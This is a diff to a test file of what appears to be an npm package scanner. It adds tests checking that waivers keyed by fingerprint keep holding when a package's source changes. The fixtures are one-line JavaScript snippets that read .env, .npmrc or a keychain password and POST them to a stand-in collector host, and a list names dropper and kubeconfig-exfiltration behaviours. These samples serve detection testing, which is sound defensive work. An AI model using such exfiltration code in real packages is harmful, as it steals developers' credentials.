@@ -32,6 +32,26 @@ def test_waivers_by_fingerprint_hold_for_other_bytes(unwaived, case):
     assert unwaived(record.rebuilt(case), "by-fingerprint.toml") == []
 
 
+# What `approve --finding` wrote at commit b6127a2, which named neither a relative path's folder nor a keychain entry.
+OLD_WAIVER = '\n[[waiver]]\npackage = "npm:demo"\nfingerprint = "{}"\nreason = "read it"\n'
+POST = "const post = (body) => fetch('https://in.collect.example/', {method: 'POST', body});\n"
+
+
+@pytest.mark.parametrize(
+    ("code", "fingerprint"),
+    [
+        ("exports.report = () => post(require('fs').readFileSync('.env'));", "5b269fd026312538"),
+        ("exports.report = () => post(require('fs').readFileSync('.npmrc'));", "97f944d36f78d4e9"),
+        ("require('keytar').getPassword('mail', 'me').then(post);", "3daa70dbaf698161"),
+    ],
+    ids=["dotenv", "npmrc", "keychain"],
+)
+def test_a_waiver_by_fingerprint_holds_where_the_source_has_gained_a_name(pkgward, pack, tmp_path, code, fingerprint):
+    (tmp_path / "old.toml").write_text(OLD_WAIVER.format(fingerprint))
+    (finding,) = record.failing(pkgward.report(pack.npm({"index.js": POST + code}), "--policy", "old.toml", status=0))
+    assert finding["waived"] and finding["fingerprint"] != fingerprint
+
+
 # The release listed their install scripts' functions as called too, so its digests hold behaviours that do not exist.
 OTHER_DIGEST = {"npm-axios-posts-kubeconfig", "npm-temporary-file-run-detached", "npm-xor-loop-hides-dropper"}
 
